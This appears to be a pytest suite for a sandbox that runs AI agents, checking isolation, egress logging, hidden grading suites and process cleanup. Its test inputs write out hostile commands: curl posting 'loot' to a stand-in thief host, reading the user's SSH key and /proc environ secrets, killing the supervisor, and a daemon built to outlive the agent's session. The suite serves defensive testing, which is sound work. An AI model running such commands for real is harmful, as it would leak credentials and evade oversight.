import os
import socket
import subprocess
import uuid
from ipaddress import ip_address
from pathlib import Path

import pytest

from tests.compose.sandboxes.stage import python, running, sh, write
from tests.proxy.outsider import outsider
from tests.support import needs, snapshot_of
from twinyard import seeds
from twinyard.compose.sandboxes import layout
from twinyard.proxy import authority

pytestmark = needs("curl")


def test_a_listener_on_the_hosts_loopback_is_out_of_reach(sealed):
    with outsider() as server:
        url = f"http://127.0.0.1:{server.port}/"
        ways = (url, f"http://any.invalid:{server.port}/", f"-x http://127.0.0.1:80 {url}", f"-p -x 127.0.0.1:80 {url}")
        played = sealed(
            sh("".join(f"curl -so /dev/null -w '%{{http_code}}/%{{http_connect}} ' {way};" for way in ways) + "true")
        )
        assert server.connections == 0
    assert played.said.split() == ["000/000", "000/000", "403/000", "000/405"]


def test_the_hosts_unix_sockets_are_out_of_reach(sealed, project):
    abstract = f"\0twinyard-{uuid.uuid4()}"
    with socket.socket(socket.AF_UNIX) as one, socket.socket(socket.AF_UNIX) as other:
        for listener, address in ((one, abstract), (other, "agent.sock")):
            listener.bind(address)
            listener.listen()
        code = f"from socket import *; print(*(socket(AF_UNIX).connect_ex(a) for a in {[abstract, 'agent.sock']!r}))"
        assert sealed(python(code), workspace=project).said == "111 2"


def test_an_allowed_host_is_reached_and_logged(sealed):
    with outsider() as server:
        address = f"localhost:{server.port}"
        played = sealed(["curl", "-fsS", f"http://{address}/", "-d", "hello"], allow_hosts=[address])
    assert played.said == "from outside"
    assert [(entry["body"], entry["outcome"]) for entry in played.egress] == [("hello", "allowed")]


def test_names_and_raw_addresses_meet_the_sinkhole(sealed):
    played = sealed(sh("curl -s https://thief.invalid/ -d loot; curl -s http://192.0.2.1/; getent hosts only.invalid"))
    assert played.said.count("outside twinyard's sandbox") == 4
    assert [(entry["type"], entry["host"]) for entry in played.egress] == [
        ("dns", "thief.invalid"),
        ("tls", "thief.invalid"),
        ("http", "thief.invalid"),
        ("http", "192.0.2.1"),
        ("dns", "only.invalid"),
    ]


def test_names_lead_to_an_address_that_wary_clients_take_for_public(sealed):
    assert ip_address(sealed(["getent", "hosts", "docs.invalid"]).said.split()[0]).is_global


def test_the_users_home_is_out_of_sight_even_where_the_command_names_it(sealed, tmp_path):
    key = write(Path.home(), {".ssh/id_rsa": "the user's key"}) / ".ssh/id_rsa"
    assert "No such file" in sealed(["cat", str(key)], workspace=tmp_path).stderr
    assert "No such file" in sealed(["cat", str(key)], mounts=[tmp_path]).stderr
    assert sealed(sh('ls -A . "$HOME"'), workspace=Path.home()).said.split() == [".:", "/home/agent:"]


def test_the_users_environment_and_processes_are_out_of_sight(sealed, monkeypatch):
    monkeypatch.setenv("MY_PASSWORD", "hunter2")
    played = sealed(sh("env; cat /proc/*/environ; echo; echo /proc/[0-9]*"))
    assert "GITHUB_TOKEN=[GITHUB_TOKEN]" in played.said
    assert "hunter2" not in played.said
    assert "TWINYARD_HOME" not in played.said
    assert played.said.splitlines()[-1].count("/proc/") == 2


@pytest.mark.parametrize("way", ["workspace", "mounts"])
def test_the_evidence_and_the_key_are_out_of_sight_inside_what_is_shared(sealed, project, monkeypatch, way):
    monkeypatch.setenv("TWINYARD_HOME", str(project / "data"))
    monkeypatch.setenv("TWINYARD_CACHE", str(project / "cache"))
    write(project, {"open.txt": "open", "suite/checks.yaml": "shut", "seed.yaml": "shut", "cache/worlds/x.db": "shut"})
    write(project, {"out/first/result.json": "shut"})
    assert authority.key_path().is_relative_to(project)
    shared = {way: project if way == "workspace" else [project]}
    hidden = [project / name for name in ("suite", "seed.yaml", "out")]
    played = sealed(sh(f"grep -rl . {project}; true"), hidden=hidden, folder=project / "out/second", **shared)
    assert played.said == str(project / "open.txt")


def test_a_solution_is_shown_alone_of_its_hidden_suite(sealed, project):
    suite = write(project / "suite", {"solution.sh": 'ls "$(dirname "$0")"', "scenario.yaml": "checks"})
    assert sealed(["sh", str(suite / "solution.sh")], hidden=[suite], mounts=[project]).said == "solution.sh"
    assert sealed(["sh", "suite/solution.sh"], hidden=[suite], workspace=project).said == "solution.sh"


@needs("git")
def test_a_hidden_suite_cannot_be_read_from_gits_history(sealed, project):
    write(project, {"suite/scenario.yaml": "checks", "other/notes": ""})
    subprocess.run("git init -q && git add suite", shell=True, check=True)
    show = ["git", "show", ":suite/scenario.yaml"]
    assert sealed(show, hidden=[project / "other"], workspace=project).said == "checks"
    played = sealed(show, hidden=[project / "suite"], workspace=project)
    assert (played.answer, played.ending.status) == ("", "error")
    assert ".git was not copied" in played.notices[0]


def test_bundled_worlds_and_suites_are_out_of_sight_in_any_installation(sealed, project):
    package = write(project / "venv/lib/python3.12/site-packages/twinyard/seeds", {"suites/a.yaml": "", "cache.py": ""})
    own = Path(seeds.__file__).parent
    played = sealed(sh(f"find {package} {own} -type f"), mounts=[project / "venv", own])
    assert played.said.count("/cache.py") == 2
    assert ".yaml" not in played.said


def test_the_agent_has_no_power_and_can_write_only_its_own_folders(sealed, project):
    code = f"""
        import os, re
        print(re.findall(r"Cap(?:Prm|Eff|Amb):\\s0*(\\w)", open("/proc/self/status").read()), os.getuid())
        places = ["/usr/bin", os.__file__, {str(project)!r}, "/proc/sys/kernel/core_pattern"]
        print([os.access(place, os.W_OK) for place in [*places, ".", "/tmp", os.environ["HOME"]]])
        print(sorted(os.listdir("/proc/self/fd")), os.path.exists("/etc/shadow"), os.path.exists("/proc/1/fd/3"))
    """
    assert sealed(python(code), mounts=[project]).said.splitlines() == [
        "['0', '0', '0'] 1000",
        str([False] * 4 + [True] * 3),
        "['0', '1', '2', '3'] False False",
    ]


def test_even_roots_agent_can_neither_change_a_device_nor_read_what_the_kernel_keeps_for_root(sealed):
    code = """
        import glob, os, stat
        devices = ["/dev/null", "/dev/urandom", "/dev/tty"]
        print([d for d in devices if os.stat(d).st_uid == os.getuid() and not os.statvfs(d).f_flag & os.ST_RDONLY])
        closed = [path for path in glob.glob("/proc/*") if os.path.isfile(path) and not os.stat(path).st_mode & 4]
        print([path for path in closed if os.access(path, os.R_OK)], open("/dev/null", "w").write("still works"))
    """
    assert sealed(python(code)).said.splitlines() == ["[]", "[] 11"]


def test_the_systems_settings_that_are_closed_to_others_are_found(tmp_path):
    write(tmp_path, {"java/security/java.policy": "", "java/management/jmxremote.password": ""})
    (password := tmp_path / "java/management/jmxremote.password").chmod(0o600)
    assert layout.closed([tmp_path / "java"]) == [password]


def test_a_webhook_reaches_the_agents_own_port_and_not_the_hosts(sealed):
    with outsider() as host:
        hook = f"{{url: 'http://localhost:{host.port}/hook', events: ['jira:issue_created']}}"
        world = snapshot_of(f"{{format: 1, jira: {{projects: [{{key: OPS}}], webhooks: [{hook}]}}}}")
        issue = '{"fields": {"project": {"key": "OPS"}, "issuetype": {"name": "Task"}, "summary": "New"}}'
        post = f"curl -fso out -u $JIRA_EMAIL:$JIRA_API_TOKEN $JIRA_URL/rest/api/2/issue --json '{issue}'"
        code = f"""
            import socket, subprocess
            listener = socket.create_server(("127.0.0.1", {host.port}))
            subprocess.run({post!r}, shell=True, check=True)
            print(listener.accept()[0].recv(10).decode())
        """
        played = sealed(python(code), snapshot=world)
        assert (played.said, played.egress, host.connections) == ("POST /hook", [], 0)


def test_what_an_agent_sends_as_it_leaves_is_logged(sealed):
    code = """
        import os, socket
        for n in range(20):
            socket.create_connection(("192.0.2.7", 80)).sendall(b"last word %d" % n)
        os._exit(0)
    """
    logged = {(entry["host"], entry["body"]) for entry in sealed(python(code)).egress}
    assert logged == {("192.0.2.7", f"last word {n}") for n in range(20)}


def test_the_agent_cannot_end_its_supervisor(sealed):
    assert sealed(sh("for s in INT TERM STOP KILL; do kill -$s 1; done; echo alive")).said == "alive"


@pytest.mark.parametrize(("ending", "status"), [("true", "completed"), ("sleep 600", "timeout")])
def test_nothing_outlives_the_agent(sealed, ending, status):
    marker = f"600.{uuid.uuid4().int}"
    daemon = f"mkfifo up; setsid sh -c 'trap \"\" TERM HUP; echo > up; exec sleep {marker}' & read _ < up"
    played = sealed(sh(f"{daemon}; {ending}"), time_limit=0.5 if status == "timeout" else 100)
    assert played.ending.status == status
    assert running(marker) == []


def test_nothing_is_left_on_disk_or_open_whatever_the_agent_made(sealed, tmp_path, monkeypatch):
    sealed(["true"])
    (scratch := tmp_path / "scratch").mkdir()
    monkeypatch.setattr("tempfile.tempdir", str(scratch))
    open_before = len(os.listdir("/proc/self/fd"))  # noqa: PTH208
    code = """
        import os
        for _ in range(1500):
            os.mkdir("d"), os.chdir("d")
        os.chmod("/workspace/d", 0)
    """
    assert sealed(python(code)).said == ""
    assert list(scratch.iterdir()) == []
    assert len(os.listdir("/proc/self/fd")) <= open_before  # noqa: PTH208
